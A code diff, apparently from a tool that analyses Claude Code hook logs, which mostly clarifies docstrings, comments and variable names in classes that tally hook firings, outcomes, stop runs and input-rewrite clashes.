-    """What came of a firing, as the log has it. Many firings share one."""
+    """The result of a firing, as stored in the log: a flattened `Verdict`, plus the agent.
 
-    agent: str
-    effect: str
-    fault: str | None
-    detail: str | None
+    An Outcome has no time or duration, so many firings share the same one.
+    """
+
+    agent: str  # the subagent's type, or "main"
+    effect: str  # "pass", "ask" or "block"
+    fault: str | None  # the kind of fault, such as "crash"
+    detail: str | None  # more about the fault
     version: str | None = None  # the hook's version, if it refused or failed
-    lost: str | None = None
-    did: tuple[str, ...] = ()
+    lost: str | None = None  # the part of the hook's answer that Claude Code dropped
+    did: tuple[str, ...] = ()  # the parts that Claude Code acted on, such as "rewrite"
 
     @property
     def is_refusal(self) -> bool:
@@ -9018,6 +9807,7 @@ def outcome_of(record: Json) -> Outcome:
     )
 
 
+# The fields of `Series` that are arrays, each with its `array` type code.
 SERIES_ARRAYS = {
     "times": "d",
     "log_positions": "I",
@@ -9029,31 +9819,36 @@ SERIES_ARRAYS = {
 
 @dataclass
 class Series:
-    """The firings of one hook on one kind of occasion, in the order of the log."""
+    """The firings of one hook on one kind of occasion, in log order.
 
-    tag: str | None
+    The fields up to `tree` are SERIES_KEYS, which identify the series. The firings are stored in
+    parallel arrays. `sum_up` derives `counts`, `first`, `last` and `sorted_durations` from them.
+    """
+
+    tag: str | None  # the project's tag
     scope: str | None
     event: str | None
-    hook: str | None
-    id: str | None
+    hook: str | None  # the hook's name
+    id: str | None  # the hook's id
     tool: str | None
-    match: str | None
-    rule: bool
-    probe: bool
+    match: str | None  # what the matcher was tested against, if that is not a tool
+    rule: bool  # these are firings of a rule
+    probe: bool  # these firings came from probes, not from real sessions
     away: bool  # the session started in a worktree, or below the project's root
     tree: str | None  # the worktree's tag
     times: array[float] = field(default_factory=lambda: array("d"))
-    # Where each firing stands in the whole log. Unlike the times, no wrong clock reorders these.
+    # Each firing's record number in the whole log. These stay in order even if the clock is wrong.
     log_positions: array[int] = field(default_factory=lambda: array("I"))
     # Each firing's index in `Tally.outcomes`.
     outcome_indexes: array[int] = field(default_factory=lambda: array("I"))
     durations: array[float] = field(default_factory=lambda: array("f"))  # milliseconds
     sorted_durations: array[float] = field(default_factory=lambda: array("f"))  # the same, sorted
-    counts: dict[int, int] = field(default_factory=dict)  # per outcome
-    first: float = 0
-    last: float = 0
+    counts: dict[int, int] = field(default_factory=dict)  # outcome index -> number of firings
+    first: float = 0  # the earliest of `times`
+    last: float = 0  # the latest of `times`
 
-    # The times of Stop blocks in a row: per caller while they go on, and once they have ended.
+    # A stop run lists the times at which a Stop hook blocked one caller (an agent in a session)
+    # consecutively. A run is open, and keyed by caller, until the hook lets that caller stop.
     open_stop_runs: dict[str, list[float]] = field(default_factory=dict)
     stop_runs: list[list[float]] = field(default_factory=list)
     from_transcript: bool = False  # transcripts lack the silent successes
@@ -9064,7 +9859,7 @@ class Series:
 
     @property
     def checkout_tag(self) -> str | None:
-        """The tag of the worktree or the project in which it fired."""
+        """The tag of the worktree in which the hook fired, or else of the project."""
         return self.tree or self.tag
 
     @classmethod
@@ -9076,43 +9871,51 @@ class Series:
         return series
 
     def note_stop(self, caller: str, when: float, blocked: bool) -> None:
+        """Record a Stop hook's firing. A block extends the caller's stop run; all else ends it."""
         if blocked:
             self.open_stop_runs.setdefault(caller, []).append(when)
         elif len(run := self.open_stop_runs.pop(caller, [])) > 1:
             self.stop_runs.append(run)
 
     def add_seen(self, when: float, outcome: int, ms: float | None) -> None:
+        """Append a firing that was found in a transcript, and so has no position in the log."""
         self.times.append(when)
         self.outcome_indexes.append(outcome)
         if ms is not None:
             self.durations.append(ms)
 
     def sum_up(self) -> None:
-        done = sum(self.counts.values())
-        if new_times := self.times[done:]:
-            self.counts = dict(Counter(self.outcome_indexes[done:]) + Counter(self.counts))
+        """Update the derived fields with the firings that were added since the last call."""
+        already_counted = sum(self.counts.values())
+        if new_times := self.times[already_counted:]:
+            self.counts = dict(
+                Counter(self.outcome_indexes[already_counted:]) + Counter(self.counts)
+            )
             self.first = min(self.first or new_times[0], min(new_times))
             self.last = max(self.last, max(new_times))
             self.sorted_durations = array("f", sorted(self.durations))
 
     def only(self, outcomes: set[int]) -> Series:
-        """Return the firings with these outcomes. The timings stay those of the whole series."""
+        """Return a series of just the firings with these outcome indexes.
+
+        The durations are not filtered: they remain those of the whole series.
+        """
         if outcomes >= self.counts.keys():
             return self
-        kept = list(map(outcomes.__contains__, self.outcome_indexes))
+        is_kept = list(map(outcomes.__contains__, self.outcome_indexes))
         part = copy.copy(self)
         part.counts = {index: self.counts[index] for index in self.counts.keys() & outcomes}
-        part.times = array("d", compress(self.times, kept))
-        part.log_positions = array("I", compress(self.log_positions, kept))
-        part.outcome_indexes = array("I", compress(self.outcome_indexes, kept))
+        part.times = array("d", compress(self.times, is_kept))
+        part.log_positions = array("I", compress(self.log_positions, is_kept))
+        part.outcome_indexes = array("I", compress(self.outcome_indexes, is_kept))
         part.first, part.last = min(part.times, default=0), max(part.times, default=0)
         return part
 
     def after(self, since: float) -> Series:
-        """Return the firings from that time on."""
+        """Return a series of just the firings at or after `since`."""
         if self.first >= since:
             return self
-        part = series_of(vars(self))  # with the same keys, and no firings
+        part = series_of(vars(self))  # an empty series with the same keys
         if self.last < since:
             return part
         start = bisect_left(self.times, since)
@@ -9132,7 +9935,7 @@ class Series:
 
 
 class Memo(dict):  # type: ignore[type-arg]
-    """Looks up at the speed of a dict, and works out each missing value once."""
+    """A dict that computes a missing key's value with `function(key)`, and stores it."""
 
     def __init__(self, function: Callable[[Any], Any]) -> None:
         self.function = function
@@ -9143,7 +9946,10 @@ class Memo(dict):  # type: ignore[type-arg]
 
 
 def parse_part(text: str) -> Json:
-    """Parse some of a record's fields, with stand-ins for the others. Damage is a ValueError."""
+    """Parse a fragment of a log line, such as `"agent_type":null`, into a record.
+
+    The required fields get dummy values. Raises ValueError if the fragment is damaged.
+    """
     record = parse_record(f'{{"v":1,"ts":"2000-01-01","ms":0,"effect":"pass",{text}}}')
     if not record:
         raise ValueError("not a usual line")
@@ -9154,14 +9960,16 @@ cached_part = cache(parse_part)
 
 
 def series_of(record: Json) -> Series:
+    """Create an empty Series from a record's values for SERIES_KEYS."""
     values: list[Any] = list(map(record.get, SERIES_KEYS))
     return Series(*values)
 
 
 def row_of(record: Json) -> LogRow:
-    """Make a row from a parsed record. This is the slow way, for an unusual line."""
+    """Convert a parsed record to the row that USUAL_LINE would give. This is the slow path."""
 
     def part(*keys: str) -> str:
+        """Encode these fields of the record as JSON, without the enclosing braces."""
         return compact_json({key: record.get(key) for key in keys})[1:-1]
 
     return LogRow(
@@ -9175,7 +9983,7 @@ def row_of(record: Json) -> LogRow:
 
 
 def is_usual(text: str) -> bool:
-    """Whether every line is a sound record, just as the wrapper writes it."""
+    """Whether every line of `text` is a valid record, in the exact layout of `encode_record`."""
     rows = USUAL_LINE.findall(text)
     if not (text.isascii() and rows and len(rows) == text.count("\n")):
         return False
@@ -9189,37 +9997,38 @@ def is_usual(text: str) -> bool:
 
 
 class Tally:
-    """The whole log, summed up. Only what is new since the last time is read.
+    """The whole log, grouped into series. It is cached, so only new lines have to be read.
 
-    With `since`, it is of the files from that day on, and no cache is used.
+    With `since`, only the log files from that day on are read, and the cache is not used.
     """
 
     def __init__(self, since: float = 0) -> None:
-        self.size = 0
+        self.size = 0  # the number of firings
         self.path = ""  # the file that is being read
-        self.damaged: dict[str, int] = {}  # lines, per file
+        self.damaged: dict[str, int] = {}  # path -> number of damaged lines
         self.outcomes: list[Outcome] = []
-        self.outcome_at = Memo(self.new_outcome)
+        self.outcome_at = Memo(self.new_outcome)  # a row's (agent, outcome) -> index in `outcomes`
         self.series: dict[tuple[Any, ...], Series] = {}  # by the values of SERIES_KEYS
-        self.series_at = Memo(self.series_for)
-        self.marks: dict[str, Bookmark] = {}
+        self.series_at = Memo(self.series_for)  # a row's `series` fragment -> Series
+        self.marks: dict[str, Bookmark] = {}  # by path, oldest file first
         paths = log_paths(since)
         if not since:
             self.restore(paths)
         restored_size = self.size
         unfinished_line = self.read_new_lines(paths)
-        # To write a large tally takes longer than to read a few new lines again.
+        # Save only after 1% growth: writing a large cache is slower than rereading a few lines.
         if self.size > restored_size * 1.01 and not since:
             self.save()
-        if unfinished_line:  # it counts, but is not cached: its writer may have more to add
+        if unfinished_line:  # added after saving, since the writer may still extend this line
             self.add(unfinished_line)
             self.sum_up()
 
     def read_new_lines(self, paths: list[str]) -> bytes:
-        """Read what follows the marks. Returns the last line if it has no end."""
+        """Add all lines after the bookmarks. Return the log's unfinished last line, or b""."""
         unfinished_line = b""
+        # Resume in the last bookmarked file; the earlier files have been read in full.
         for path in paths[max(0, len(self.marks) - 1) :]:
-            self.add(unfinished_line)
+            self.add(unfinished_line)  # the previous file's last line, which will not grow now
             unfinished_line = b""
             with contextlib.suppress(FileNotFoundError):  # pruned since it was listed
                 unfinished_line = self.read(path, may_grow=path == paths[-1])
@@ -9228,27 +10037,38 @@ class Tally:
         return unfinished_line
 
     def read(self, path: str, may_grow: bool) -> bytes:
-        """Add a file's new lines. Return the last if it is unfinished."""
+        """Add one file's new lines and bookmark the file. Return its unfinished line, or b"".
+
+        `may_grow` is true for the newest file, whose bookmark then has a checksum of all that was
+        read, so that a later append can be told from a rewrite.
+        """
         progress(f"reading {tilde_path(path)}")
         self.path = path
         offset = self.marks.get(path, Bookmark()).offset
-        rest = b""
+        unfinished_line = b""
         for block in blocks_of(path, offset):
             if is_unfinished(block):
-                rest = block
+                unfinished_line = block
                 break
             self.add(block)
             offset += len(block)
         self.marks[path] = Bookmark.at(path, offset, window=offset if may_grow else 0)
-        return rest
+        return unfinished_line
 
     def series_for(self, text: str) -> Series:
-        """Return the series for a line's keys, however they are spelt."""
+        """Return the series for a row's `series` fragment, creating the series if it is new.
+
+        Missing, null, false and empty values are treated as equal.
+        """
         record = parse_part(text)
         key = tuple(record.get(name) or None for name in SERIES_KEYS)
         return self.series.setdefault(key, series_of(record))
 
     def new_outcome(self, parts: tuple[str, str]) -> int:
+        """Parse a row's (agent, outcome) fragments, store the Outcome, and return its index.
+
+        Raises ValueError if the line's keys are not in the usual order.
+        """
         record = parse_part(",".join(parts))
         if record.keys() & SERIES_KEYS or not parts[1].startswith('"effect":'):
             raise ValueError("not a usual line")
@@ -9256,46 +10076,52 @@ class Tally:
         return len(self.outcomes) - 1
 
     def add(self, block: bytes) -> None:
-        """Add a block of lines. Only the unusual ones go through the JSON parser."""
+        """Add a block of log lines. Only unusual lines are parsed in full as JSON."""
         text = block.decode(errors="replace")
-        damaged = dict(self.damaged)
+        damaged_before = dict(self.damaged)
         rows = USUAL_LINE.findall(text)
         try:
-            if not all(map(itemgetter(0), rows)):
+            if not all(map(itemgetter(0), rows)):  # an unusual line has no `stamp`
                 rows = list(chain.from_iterable(map(self.usual_rows, map(LogRow._make, rows))))
             self.add_rows(rows)
-        except (ValueError, TypeError):  # damage that looked usual; nothing was added
-            self.damaged = damaged
+        except (ValueError, TypeError):
+            # A damaged line matched the regex. No row was added, so redo the block the slow way.
+            self.damaged = damaged_before
             self.add_rows(list(chain.from_iterable(map(self.parsed_rows, text.split("\n")))))
 
     def usual_rows(self, row: LogRow) -> list[LogRow]:
+        """Return a usual row unchanged, in a list. For an unusual row, parse its line into rows."""
         if row.stamp:
             return [row]
         return self.parsed_rows(row.unusual_line or "?")
 
     def parsed_rows(self, line: str) -> list[LogRow]:
+        """Parse a line as JSON and return a row for each valid record. Count damaged records."""
         records = records_in(line)
         if damaged := records.count(None):
             self.damaged[self.path] = self.damaged.get(self.path, 0) + damaged
         return list(map(row_of, filter(None, records)))
 
     def add_rows(self, rows: list[Any]) -> None:
-        """Add firings, a column at a time and through `map`, as this runs for every log line."""
+        """Append each row to its series as a firing. The rows are tuples shaped like `LogRow`.
+
+        This handles every log line, so for speed it converts whole columns with `map`.
+        """
         if not rows:
             return
-        stamps, texts, agents, callers, ms, results, _ = zip(*rows)
-        ages = map(sub, map(datetime.fromisoformat, stamps), repeat(EPOCH))
-        times = list(map(timedelta.total_seconds, ages))
-        owners = list(map(self.series_at.__getitem__, texts))
-        outcomes = list(map(self.outcome_at.__getitem__, zip(agents, results)))
-        places = range(self.size, self.size + len(rows))
+        stamps, series_texts, agents, callers, ms, outcome_texts, _ = zip(*rows)
+        since_epoch = map(sub, map(datetime.fromisoformat, stamps), repeat(EPOCH))
+        times = list(map(timedelta.total_seconds, since_epoch))
+        row_series = list(map(self.series_at.__getitem__, series_texts))
+        outcomes = list(map(self.outcome_at.__getitem__, zip(agents, outcome_texts)))
+        positions = range(self.size, self.size + len(rows))
         self.size += len(rows)
-        firings = zip(owners, times, places, outcomes, map(float, ms), callers)
-        for series, when, place, outcome, spent, caller in firings:
+        firings = zip(row_series, times, positions, outcomes, map(float, ms), callers)
+        for series, when, position, outcome, duration, caller in firings:
             series.times.append(when)
-            series.log_positions.append(place)
+            series.log_positions.append(position)
             series.outcome_indexes.append(outcome)
-            series.durations.append(spent)
+            series.durations.append(duration)
             if series.event in STOP_EVENTS:
                 series.note_stop(caller, when, blocked=self.outcomes[outcome].effect == "block")
 
@@ -9309,12 +10135,12 @@ class Tally:
             "counts": (self.size, self.damaged),
             "outcomes": list(map(tuple, self.outcomes)),
             "outcome_at": dict(self.outcome_at),
-            "series": {key: tuple(vars(each).values()) for key, each in self.series.items()},
+            "series": {key: tuple(vars(series).values()) for key, series in self.series.items()},
         }
         save_cache("tally", cached)
 
     def restore(self, paths: list[str]) -> None:
-        """Take up the cached tally, if the log has since grown at its end and nowhere else."""
+        """Load the cached tally, unless the log has changed other than by being appended to."""
         if not (cached := load_cache("tally")):
             return
         marks = {path: Bookmark(*mark) for path, mark in cached["marks"].items()}
@@ -9324,12 +10150,12 @@ class Tally:
         self.size, self.damaged = cached["counts"]
         self.outcomes = list(map(Outcome._make, cached["outcomes"]))
         self.outcome_at.update(cached["outcome_at"])
-        for key in list(cached["series"]):  # one by one, so that the log is in memory only once
+        for key in list(cached["series"]):  # pop each, so that only one copy is in memory
             self.series[key] = Series.restored(cached["series"].pop(key))
 
 
 def has_only_grown(marks: dict[str, Bookmark], paths: list[str]) -> bool:
-    """Whether the log has changed only at its end: in the last marked file, or by new files."""
+    """Whether the log has changed only at its end: in the last bookmarked file, or by new files."""
     marked = list(marks)
     if marked != paths[: len(marked)]:
         return False
@@ -9347,15 +10173,17 @@ MOST_REWRITES = 10_000  # how many log records are searched for two rewrites of 
 
 
 class SeriesKey(NamedTuple):
-    """Where the log credits firings."""
+    """The key of `Log.index`: a hook's id, an event and a project's tag."""
 
     id: str | None
     event: str | None
-    tag: str | None  # None for any
+    tag: str | None  # None stands for every project
 
 
 @dataclass
 class Counts:
+    """A number of firings, and how many of them blocked, asked or had a fault."""
+
     fired: int = 0
     blocked: int = 0
     asked: int = 0
@@ -9369,12 +10197,17 @@ class Counts:
 
 
 class TimedOutcome(NamedTuple):
+    """One firing: its time and its Outcome."""
+
     when: float
     outcome: Outcome
 
 
 class Activity:
-    """Some series of firings taken together, such as all of one hook's."""
+    """Statistics over a group of series, such as all the series of one hook.
+
+    `outcomes` is the shared list that the outcome indexes of every series refer to.
+    """
 
     def __init__(self, series: list[Series], outcomes: list[Outcome]) -> None:
         self.series = series
@@ -9382,6 +10215,7 @@ class Activity:
 
     @cached_property
     def counts(self) -> list[tuple[Outcome, int]]:
+        """Each outcome that occurred, with its number of firings."""
         counts: dict[int, int] = defaultdict(int)
         for series in self.series:
             for index, number in series.counts.items():
@@ -9397,6 +10231,7 @@ class Activity:
 
     @cached_property
     def agents(self) -> dict[str, Counts]:
+        """The counts for each agent type."""
         agents: dict[str, Counts] = defaultdict(Counts)
         for outcome, number in self.counts:
             agents[outcome.agent].add(outcome, number)
@@ -9404,7 +10239,10 @@ class Activity:
 
     @cached_property
     def last(self) -> float:
-        """The time of the latest firing. Of the log's firings, that is the one written last."""
+        """The time of the latest firing, or 0 if there is none.
+
+        Among logged firings, "latest" means written last, since the clock may have been wrong.
+        """
         times = [series.last for series in self.series if series.from_transcript]
         if logged := [series for series in self.series if not series.from_transcript]:
             written_last = max(logged, key=lambda series: series.log_positions[-1])
@@ -9422,10 +10260,12 @@ class Activity:
         return self
 
     def in_project(self, project: Project) -> Activity:
-        return Activity([each for each in self.series if each.tag == project.tag], self.outcomes)
+        return Activity(
+            [series for series in self.series if series.tag == project.tag], self.outcomes
+        )
 
     def in_order(self, most: int = sys.maxsize) -> list[TimedOutcome]:
-        """List the latest firings in the log, in the order of writing."""
+        """Return the last `most` logged firings, in the order in which they were written."""
         firings: list[tuple[int, float, int]] = []
         for series in self.series:
             positions = series.log_positions[-most:]
@@ -9434,25 +10274,26 @@ class Activity:
         return [TimedOutcome(when, self.outcomes[index]) for _, when, index in latest]
 
     def by_checkout(self) -> dict[str | None, Activity]:
-        places = defaultdict(list)
+        """Split the activity by the tag of the worktree or project in which the hooks fired."""
+        series_by_tag = defaultdict(list)
         for series in self.series:
-            places[series.checkout_tag].append(series)
-        return {place: Activity(found, self.outcomes) for place, found in places.items()}
+            series_by_tag[series.checkout_tag].append(series)
+        return {tag: Activity(group, self.outcomes) for tag, group in series_by_tag.items()}
 
     def count_by(self, labels_of: Callable[[Outcome], Iterable[Item]]) -> dict[Item, int]:
-        """Count the firings under each label that their outcomes have."""
-        found: dict[Item, int] = defaultdict(int)
+        """Count firings by label. `labels_of(outcome)` gives an outcome's labels, if any."""
+        totals: dict[Item, int] = defaultdict(int)
         for outcome, number in self.counts:
             for label in labels_of(outcome):
-                found[label] += number
-        return dict(sorted(found.items(), key=str))
+                totals[label] += number
+        return dict(sorted(totals.items(), key=str))
 
     def did(self) -> dict[str, int]:
-        """Count how often the client took each thing from the answers."""
+        """Count the firings by what Claude Code acted on in the answer, such as "rewrite"."""
         return self.count_by(attrgetter("did"))
 
     def lost(self) -> dict[str, int]:
-        """Count how often the client dropped each thing from the answers."""
+        """Count the firings by what Claude Code dropped from the answer."""
         return self.count_by(lambda outcome: [outcome.lost] if outcome.lost else [])
 
     def timed(self) -> Iterator[TimedOutcome]:
@@ -9462,10 +10303,13 @@ class Activity:
                 yield TimedOutcome(when, self.outcomes[index])
 
     def causes(self) -> dict[tuple[str, str | None], int]:
-        """Count how often each fault came, with each detail."""
-        return self.count_by(lambda each: [(each.fault, each.detail)] if each.fault else [])
+        """Count the faulty firings by (fault, detail)."""
+        return self.count_by(
+            lambda outcome: [(outcome.fault, outcome.detail)] if outcome.fault else []
+        )
 
     def counts_by_series(self) -> Iterator[tuple[Series, Outcome, int]]:
+        """Yield (series, outcome, number of firings) for each outcome of each series."""
         for series in self.series:
             for index, number in series.counts.items():
                 yield series, self.outcomes[index], number
@@ -9486,9 +10330,10 @@ class Activity:
         return round(self.ms[rank - 1], 1)
 
     def total_ms(self) -> int:
-        """Sum the time spent.
+        """Return the total duration of the firings, in milliseconds.
 
-        `Series.only` keeps the durations of the firings that it drops, so those sums are scaled.
+        A series filtered by `Series.only` still has the durations of all its original firings, so
+        its sum is scaled by the share of firings that remain.
         """
         total = 0.0
         for series in self.series:
@@ -9498,7 +10343,7 @@ class Activity:
         return round(total)
 
     def stop_runs(self) -> list[int]:
-        """List the length of each run of two or more Stop blocks."""
+        """List the length of each run of two or more consecutive blocks by a Stop hook."""
         runs: list[list[float]] = []
         for series in self.series:
             runs += [*series.stop_runs, *series.open_stop_runs.values()]
@@ -9506,26 +10351,29 @@ class Activity:
 
 
 class UnrecordedNote(NamedTuple):
-    """The wrapper's note that it let a hook run unrecorded."""
+    """When and why the wrapper let a hook run without recording it. `when` is 0 for never."""
 
     when: float = 0
     reason: str = ""
 
 
 class Log:
-    """The log's firings, credited to the hooks of an inventory."""
+    """The logged firings since `since`, indexed so that each hook's firings can be looked up.
+
+    If `tags` is given, only the projects with those tags are included.
+    """
 
     def __init__(self, inventory: Inventory, since: float, tags: set[str | None] | None) -> None:
         self.inventory = inventory
         self.since = since
-        # A day or two of the log is quicker to read than the cache.
+        # Parsing a day or two of the log is quicker than loading the cache of the whole log.
         is_short = since > time.time() - 2 * DAY
         tally = Tally(since if is_short else 0)
         self.outcomes = tally.outcomes
         self.damaged = sum(tally.damaged.get(path, 0) for path in log_paths(since))
-        self.real: list[Series] = []
+        self.real: list[Series] = []  # every series except those from probes
         self.index: dict[SeriesKey, list[Series]] = defaultdict(list)
-        # The real series by event and tag. The tag None gives those of every project.
+        # `real`, indexed by (event, tag). The tag None lists the series of every project.
         self.by_event: dict[tuple[str | None, str | None], list[Series]] = defaultdict(list)
         for series in tally.series.values():
             if tags and series.tag not in tags:
@@ -9540,6 +10388,7 @@ class Log:
                     self.by_event[series.event, tag].append(series)
 
     def new_outcome(self, outcome: Outcome) -> int:
+        """Append an outcome to the shared list, and return its index."""
         self.outcomes.append(outcome)
         return len(self.outcomes) - 1
 
@@ -9547,35 +10396,46 @@ class Log:
         return Activity(self.real, self.outcomes)
 
     def series_of_hook(self, hook: Runnable, probes: bool) -> Iterator[Series]:
-        """Yield the series with a hook's id, event and tags, in whatever scope."""
+        """Yield the series that match a hook's id, event and project tags, in any scope.
+
+        Series from probes are included only if `probes` is true.
+        """
         for event, tag in product(events_of(hook), self.inventory.tags_of(hook)):
             for series in self.index.get(SeriesKey(hook.id, event, tag), ()):
                 if probes or not series.probe:
                     yield series
 
     def activity(self, entry: Entry, probes: bool = False) -> Activity:
-        """Return the firings that are this entry's own."""
-        found = []
+        """Return an entry's logged firings, without those of a separate copy in another scope."""
+        own_series = []
         if isinstance(entry, Runnable):
             for series in self.series_of_hook(entry, probes):
                 if is_firing_of(entry, series, self.inventory):
-                    found.append(series)
+                    own_series.append(series)
             if entry.agent:
-                found = self.in_agent(found, entry.agent)
-        return Activity(found, self.outcomes)
+                own_series = self.in_agent(own_series, entry.agent)
+        return Activity(own_series, self.outcomes)
 
     def in_agent(self, found: list[Series], agent: str) -> list[Series]:
-        theirs = {index for index, each in enumerate(self.outcomes) if each.agent == agent}
-        return [series.only(theirs) for series in found if theirs & series.counts.keys()]
+        """Narrow each series to one agent type's firings, and drop the series that have none."""
+        agent_outcomes = {
+            index for index, outcome in enumerate(self.outcomes) if outcome.agent == agent
+        }
+        return [
+            series.only(agent_outcomes) for series in found if agent_outcomes & series.counts.keys()
+        ]
 
     @cached_property
     def unrecorded_tags(self) -> dict[str, list[str]]:
-        """For each hook id, the tags under which the wrapper has stood aside."""
-        notes = defaultdict(list)
+        """Map each hook id to the tags of the projects in which the hook has run unrecorded.
+
+        The wrapper notes each such case in a file `aside/ID.TAG`, which contains the reason.
+        """
+        tags_by_id = defaultdict(list)
         for name in names_in(our_path("aside")):
-            hook, _, tag = name.partition(".")
-            notes[hook].append(tag)
-        return notes
+            hook_id, _, tag = name.partition(".")
+            tags_by_id[hook_id].append(tag)
+        return tags_by_id
 
     def unrecorded_note(self, hook: Hook) -> UnrecordedNote:
         """Return the wrapper's latest note that it let this hook run unrecorded."""
@@ -9589,23 +10449,29 @@ class Log:
 
     @cached_property
     def lost_rewrites(self) -> Counter[tuple[str, str]]:
-        """How many rewrites a slower hook has overwritten, per hook id and tag."""
-        rewriters = defaultdict(set)
+        """Count the input rewrites that another hook overwrote, by (hook id, tag).
+
+        When several hooks rewrite the input of one tool call, the hook that finishes last wins.
+        """
+        rewriters = defaultdict(set)  # (tag, event) -> ids of the hooks that rewrote some input
         for series in self.real:
             if any("rewrite" in self.outcomes[index].did for index in series.counts):
                 rewriters[series.tag, series.event].add(series.id)
         if all(len(ids) < 2 for ids in rewriters.values()):
-            return Counter()
+            return Counter()  # no two hooks can have clashed, so skip searching the log
         by_call = defaultdict(list)
         for record in latest_records(is_real_rewrite, MOST_REWRITES, self.since, '"rewrite"'):
             by_call[record.get("session"), record["call"], record.get("event")].append(record)
         lost: Counter[tuple[str, str]] = Counter()
         for records in by_call.values():
             *losers, winner = sorted(records, key=end_of)
-            lost.update((each["id"], each["tag"]) for each in losers if each["id"] != winner["id"])
+            lost.update(
+                (loser["id"], loser["tag"]) for loser in losers if loser["id"] != winner["id"]
+            )
         return lost
 
     def rewrites_lost_by(self, entry: Entry) -> int:
+        """Return how many of this entry's input rewrites were overwritten by a slower hook."""
         if not isinstance(entry, Hook):
             return 0
         tags = self.inventory.tags_of(entry)
@@ -9617,11 +10483,13 @@ class Log:
 
 
 def is_real_rewrite(record: Json) -> bool:
-    is_whole = all(map(record.get, ("call", "id", "tag")))
-    return is_whole and not record.get("probe") and "rewrite" in outcome_of(record).did
+    """Whether a log record shows a hook rewriting the input of a real tool call, not a probe."""
+    has_ids = all(map(record.get, ("call", "id", "tag")))
+    return has_ids and not record.get("probe") and "rewrite" in outcome_of(record).did
 
 
 def end_of(record: Json) -> float:
+    """Return the time at which a logged firing finished."""
     return seconds_at(record["ts"]) + float(record["ms"]) / 1000
 
 
@@ -9633,21 +10501,24 @@ def folder_of_tag(tag: str | None) -> Project | None:
 
 
 def is_firing_of(hook: Runnable, series: Series, inventory: Inventory) -> bool:
-    """Whether a series with a hook's id and event is its own, not a copy's in another scope."""
-    if not isinstance(hook, Hook):
+    """Whether a series belongs to this hook or rule, and not to a copy in another scope.
+
+    The caller has already matched the id and the event.
+    """
+    if not isinstance(hook, Hook):  # a rule
         return bool(series.rule) and series.hook == hook.name
     if series.rule or (series.subject and not hook.accepts(series.subject)):
         return False
     if series.scope in (hook.scope, None):
         return True
-    twins = inventory.twins_of(hook)  # merged copies are recorded under the last
+    twins = inventory.twins_of(hook)  # merged twins are logged under the last twin's scope
     return any(is_recorded_as(hook, twin, series) for twin in twins)
 
 
 def is_recorded_as(hook: Hook, twin: Hook, series: Series) -> bool:
-    """Whether a series is that of a twin which the client merges with the hook."""
-    is_the_twins = twin.scope == series.scope and twin.project.tag in (series.tag, None)
-    return is_the_twins and twin.form.text == hook.form.text
+    """Whether a series was logged for `twin`, and Claude Code merges that twin with `hook`."""
+    belongs_to_twin = twin.scope == series.scope and twin.project.tag in (series.tag, None)
+    return belongs_to_twin and twin.form.text == hook.form.text
 
 
 def events_of(hook: Runnable) -> Sequence[str]:
@@ -9658,20 +10529,25 @@ def events_of(hook: Runnable) -> Sequence[str]:
 
 
 # --- Runs in transcripts ---
-# What one record of a transcript says about hooks. The client records each failure and each answer
-# that says something, but no silent success.
+# Parses what one transcript record says about hooks. Claude Code records every hook run that fails
+# or produces output, but not a run that succeeds silently.
 
+# Text that Claude Code adds to a failed hook's stderr, or shows in place of empty stderr.
 FAILED_WITH = "Failed with non-blocking status code: "
 NO_STDERR = "No stderr output"
+# The suffix "This hook comes from the NAME@MARKETPLACE plugin." Captures NAME.
 FROM_PLUGIN = re.compile(r"\s*This hook comes from the (\S+?)(?:@\S+)? plugin\.\s*\Z")
+# The message for a failure that was turned into a block. Captures the failure, such as "timed out".
 FAILED_CLOSED = re.compile(r'(.{1,60}); blocking because onFailure is "block"\n?')
+# The prefix of a block's message, such as "PreToolUse:Bash hook error: ".
 BLOCK_LEAD = re.compile(r"\w+(:\S+)? hook error: ")
+# The message for a hook that rewrote a tool's input into something invalid.
 BAD_REWRITE = re.compile(r"\w+ hook for \S+ returned updatedInput that failed")
-# The client's stand-ins for a character that cannot be seen: `\u{200b}`, or a symbol for it.
+# How Claude Code displays an invisible character: as `\u{200b}`, or as a Unicode control picture.
 SHOWN_CONTROL = re.compile(r"\\u\{\w+\}|[\u2400-\u2424]")
 
 STOP_FEEDBACK = "Stop hook feedback:\n"
-REPEATING_ATTACHMENTS = (  # these say nothing that another record does not
+REPEATING_ATTACHMENTS = (  # attachment types that only repeat what another record says
     "hook_additional_context",
     "hook_permission_decision",
     "hook_system_message",
@@ -9680,35 +10556,39 @@ REPEATING_ATTACHMENTS = (  # these say nothing that another record does not
 
 
 class UnknownRecord(ValueError):
-    """A kind of record about hooks that we cannot read."""
+    """A transcript record is about hooks, but is of a type that we cannot parse."""
 
 
-# What a record of an unexpected shape raises.
+# The exceptions that parsing a record of an unexpected shape may raise.
 UNREADABLE_RECORD = (ValueError, TypeError, KeyError, AttributeError)
 
 
 @dataclass
 class TranscriptRun:
-    """One run of a hook, as the client recorded it."""
+    """One run of a hook, parsed from a transcript record.
+
+    It includes the hook's message, so it is never cached. `RunSummary` is the cacheable form.
+    """
 
     event: str
     verdict: Verdict
-    labels: Sequence[str] = ()  # what the client may be calling the hook
-    message: str = ""  # never to be stored
+    labels: Sequence[str] = ()  # candidates for the hook's name in the transcript; see `labels_of`
+    message: str = ""  # the hook's output, which must never be stored
     subject: str | None = None
-    call: str | None = None
+    call: str | None = None  # the tool call's id
     ms: float | None = None
     plugin: str = ""
-    prompt: str | None = None
+    prompt: str | None = None  # the user's prompt, if the hook blocked one
     may_be_late: bool = False  # a background hook is reported whenever the next turn comes
 
 
 def hook_message(verdict: Verdict, result: Result) -> str:
+    """Return a hook's message: the reason in its JSON answer, or else its stderr, or its stdout."""
     return verdict.answer.reason() or result.stderr.strip() or result.stdout.strip()
 
 
 def parse_finished_run(event: str, attachment: Json) -> TranscriptRun:
-    """Read the record of a run that did not block: it printed something, or failed."""
+    """Parse a "hook_success" or "hook_non_blocking_error" attachment into a run."""
     status = attachment.get("exitCode") or 0
     stderr = attachment.get("stderr", "").removeprefix(FAILED_WITH).replace(NO_STDERR, "")
     # For an http hook, the exit code is the status of the response.
@@ -9719,31 +10599,39 @@ def parse_finished_run(event: str, attachment: Json) -> TranscriptRun:
     if attachment["type"] == "hook_non_blocking_error":
         detail = f"HTTP {status}" if is_http else "no usable answer"
         verdict = Verdict("pass", verdict.fault or Fault("crash", detail))
-    # An error of an http hook has no command, but ends with its URL or its host.
+    # An http hook's error record has no command, but its stderr ends with the URL or the host.
     labels = [attachment["command"]] if "command" in attachment else stderr.split()[-1:]
